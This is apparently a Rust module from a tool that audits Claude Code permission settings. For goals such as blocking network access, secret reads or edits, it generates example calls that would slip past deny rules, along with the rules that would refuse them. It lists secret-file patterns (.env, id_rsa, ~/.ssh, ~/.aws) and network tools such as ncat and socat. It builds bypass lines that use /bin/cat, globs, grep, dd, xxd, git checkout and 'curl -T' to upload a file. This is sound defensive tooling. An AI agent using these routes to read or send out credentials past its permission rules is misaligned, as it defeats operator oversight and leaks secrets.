//! The calls that would defeat a goal, whatever the settings.

use serde_json::{Value, json};

use super::analysis::{Subject, example, runner, spelling};
use super::{CommandPattern, Form, PathPattern, Source};
use crate::base::call::Call;
use crate::base::verdict::Verdict;
use crate::clients::goal::{Goal, Preset};
use crate::clients::paths;
use crate::commands::Table;

static FORCE_PUSH: Table = Table::new(include_str!("../../commands/data/no-force-push.txt"));
static NETWORK: Table = Table::new(include_str!("../../commands/data/no-network.txt"));
static PUBLISHING: Table = Table::new(include_str!("../../commands/data/no-publishing.txt"));
const SECRET_FILES: [&str; 8] =
    [".env", ".env.*", "*.pem", "*.key", "id_rsa*", "id_ed25519*", "~/.ssh/**", "~/.aws/**"];
/// Programs that reach the network, beyond those that are always tried.
const NETWORK_PROGRAMS: &str = "aws gcloud gsutil az kubectl helm terraform vercel netlify heroku flyctl glab http \
    https xh ftp sftp ncat socat nslookup host whois traceroute nmap psql mysql mongosh redis-cli npx bunx uvx";

/// The starts of lines that end in a file which Claude Code does not see as one.
const UNCHECKED_READERS: &str =
    "tar -cf - ,xxd ,less ,gzip -c ,zip - ,dd if=,openssl base64 -in ,curl https://example.com -T ";
const UNCHECKED_WRITERS: &str =
    "truncate -s 0 ,gzip ,dd of=,ln -sf other ,git rm ,curl https://example.com -o ";

pub const THROUGH_CODE: &str = "Inside an interpreter, shell or runner";
pub const UNCHECKED: &str = "With a program whose files are not checked";

pub struct Way {
    pub call: Call,
    pub how: String,
    /// Deny rules that should refuse it. None can where it is one of countless like it.
    pub rules: Vec<String>,
}

fn way(call: Call, how: &str, rules: &[String]) -> Way {
    Way { call, how: how.to_owned(), rules: rules.to_vec() }
}

fn shell(line: &str, how: &str, rules: &[String]) -> Way {
    way(Call::bash(line), how, rules)
}

pub fn of(subject: &Subject, goal: &Goal) -> Vec<Way> {
    let mut ways = match goal {
        Goal::Preset(Preset::NoForcePush) => listed(&FORCE_PUSH),
        Goal::Preset(Preset::NoNetwork) => listed(&NETWORK),
        Goal::Preset(Preset::NoPublishing) => listed(&PUBLISHING),
        Goal::Preset(Preset::NoSecrets) => {
            let [first, others @ ..] = SECRET_FILES;
            let by_read_tool = others
                .into_iter()
                .flat_map(|pattern| reading(subject, pattern).into_iter().take(1));
            reading(subject, first).into_iter().chain(by_read_tool).collect()
        }
        Goal::Command(start) => running(start.trim()),
        Goal::Read(pattern) => reading(subject, pattern.trim()),
        Goal::Edit(pattern) => changing(subject, pattern.trim()),
        Goal::Host(host) => contacting(host.trim().trim_start_matches("*.")),
    };
    ways.extend(of_own_rules(subject, goal, &ways));
    let first_line = ways.iter().find(|way| way.call.tool == "Bash").map(|way| way.call.subject());
    let unquoted = first_line.unwrap_or_default().replace(['\'', '"'], "");
    ways.extend(runner::lines(&unquoted).map(|line| shell(&line, THROUGH_CODE, &[])));
    ways
}

/// What the file's own allow rules are for, where the goal forbids it.
fn of_own_rules(subject: &Subject, goal: &Goal, known: &[Way]) -> Vec<Way> {
    let mut denies: Vec<String> = known.iter().flat_map(|way| way.rules.clone()).collect();
    if *goal == Goal::Preset(Preset::NoNetwork) {
        denies.extend(NETWORK_PROGRAMS.split(' ').map(|program| format!("Bash({program} *)")));
    }
    let hardened = subject.client.with_rules(Verdict::Deny, &denies);
    let allows = subject.client.rules().iter().filter(|rule| rule.list == Verdict::Allow);
    let mut found: Vec<Way> = Vec::new();
    for call in allows.filter_map(|rule| example::of_rule(&subject.client, rule)) {
        let ruling = example::decide(&hardened, &call);
        let Some(rule) = ruling.cause.rule().filter(|rule| denies.contains(&rule.text)) else {
            continue;
        };
        // One route stands for all that the same rule closes.
        let is_shown = |way: &Way| {
            way.rules.contains(&rule.text) && subject.verdict(&way.call) == Verdict::Allow
        };
        if subject.verdict(&call) == Verdict::Allow && !found.iter().chain(known).any(is_shown) {
            found.push(way(call, "As one of your rules allows", std::slice::from_ref(&rule.text)));
        }
    }
    found
}

fn listed(table: &Table) -> Vec<Way> {
    let row = |(line, rest): (&str, &str)| match rest.split_once(" => ") {
        Some((how, pattern)) => shell(line, how, &[Form::write("Bash", pattern)]),
        None => shell(line, rest, &[]),
    };
    table.rows().map(row).collect()
}

fn running(start: &str) -> Vec<Way> {
    let start = start.trim_end_matches(":*").trim_end_matches(" *");
    let specifier = if start.contains('*') {
        format!("{}*", start.trim_end_matches('*'))
    } else {
        format!("{start} *")
    };
    let pattern = CommandPattern::parse(&specifier);
    let usual =
        shell(&example::command(&pattern), "The usual way", &[Form::write("Bash", &specifier)]);
    let others = spelling::others(&pattern).into_iter().map(|other| {
        let (initial, rest) = other.how.split_at(1);
        shell(&other.line, &(initial.to_uppercase() + rest), &other.rules)
    });
    std::iter::once(usual).chain(others).collect()
}

/// A file that the pattern covers: its absolute path, and the word for it in a shell line.
fn file(subject: &Subject, pattern: &str) -> (String, String) {
    let place = subject.client.place();
    let source = Source::File(subject.home_layer());
    let path = example::path(&PathPattern::parse(pattern, Verdict::Deny), source, place);
    let short = paths::below(&place.cwd, &path).unwrap_or(&path);
    let word = if short.contains(' ') { format!("'{short}'") } else { short.to_owned() };
    (path, word)
}

fn reading(subject: &Subject, pattern: &str) -> Vec<Way> {
    let (path, word) = file(subject, pattern);
    let rule = [Form::write("Read", pattern)];
    let mut cut = word.clone();
    cut.pop();
    let top = if word.starts_with(['/', '\'']) {
        word.rsplitn(3, '/').last().unwrap_or("/")
    } else {
        "."
    };
    let mut ways = vec![
        way(Call::about("Read", &path), "With the Read tool", &rule),
        shell(&format!("cat {word}"), "With a shell command", &rule),
        shell(&format!("cat {word}; echo $X"), "In a line that the client cannot analyse", &[]),
        shell(&format!("/bin/cat {word}"), "With a program named by its path", &[]),
    ];
    ways.extend(unchecked(UNCHECKED_READERS, &word));
    if !word.contains('\'') {
        ways.push(shell(&format!("cat {cut}?"), "With a glob, which rules do not expand", &[]));
        ways.push(shell(&format!("grep -r . {top}"), "By searching a folder above it", &[]));
    }
    ways.extend(by_mcp(subject, &path, pattern, &["read"]));
    ways
}

fn changing(subject: &Subject, pattern: &str) -> Vec<Way> {
    let (path, word) = file(subject, pattern);
    let rule = [Form::write("Edit", pattern)];
    let mut ways = vec![
        way(Call::about("Edit", &path), "With the Edit tool", &rule),
        way(Call::about("Write", &path), "With the Write tool", &rule),
        shell(&format!("rm {word}"), "By removing it", &rule),
        shell(&format!("echo new > {word}"), "With a redirection", &rule),
        shell(&format!("git checkout HEAD~1 -- {word}"), "By checking out an older version", &[]),
    ];
    ways.extend(unchecked(UNCHECKED_WRITERS, &word));
    ways.extend(by_mcp(subject, &path, pattern, &["write", "edit"]));
    ways
}

fn unchecked(starts: &str, file: &str) -> Vec<Way> {
    starts.split(',').map(|start| shell(&format!("{start}{file}"), UNCHECKED, &[])).collect()
}

/// Path rules do not reach MCP tools, but a rule about their `path` argument does.
fn by_mcp(subject: &Subject, path: &str, pattern: &str, verbs: &[&str]) -> Vec<Way> {
    let name = pattern.trim_start_matches(['~', '/']).trim_start_matches("./").replace("**", "*");
    let tools = subject.tools.iter().filter(|(tool, definition)| {
        let takes_path =
            definition.get("inputSchema").and_then(|schema| schema.pointer("/properties/path"));
        takes_path.is_some_and(Value::is_object)
            && verbs.iter().any(|verb| tool.name.contains(&format!("__{verb}")))
    });
    let by_tool = |tool: &str| {
        let rule = Form::write(tool, &format!("path:*{}*", name.trim_matches('*')));
        way(Call::new(None, tool, json!({"path": path})), "With an MCP tool", &[rule])
    };
    tools.map(|(tool, _)| by_tool(&tool.name)).collect()
}

fn contacting(host: &str) -> Vec<Way> {
    let domain = |pattern: &str| [format!("WebFetch(domain:{pattern})")];
    let named = [format!("Bash(*{host}*)")];
    vec![
        way(Call::about("WebFetch", host), "With WebFetch", &domain(host)),
        way(
            Call::about("WebFetch", &format!("www.{host}")),
            "On a subdomain",
            &domain(&format!("*.{host}")),
        ),
        shell(&format!("curl https://{host}"), "With curl", &named),
        shell(&format!("wget https://{host}"), "With wget", &named),
        shell(&format!("git clone https://{host}/app.git"), "By cloning", &named),
        shell(
            &format!("curl https://{}", host.to_uppercase()),
            "With the name written another way",
            &[],
        ),
    ]
}
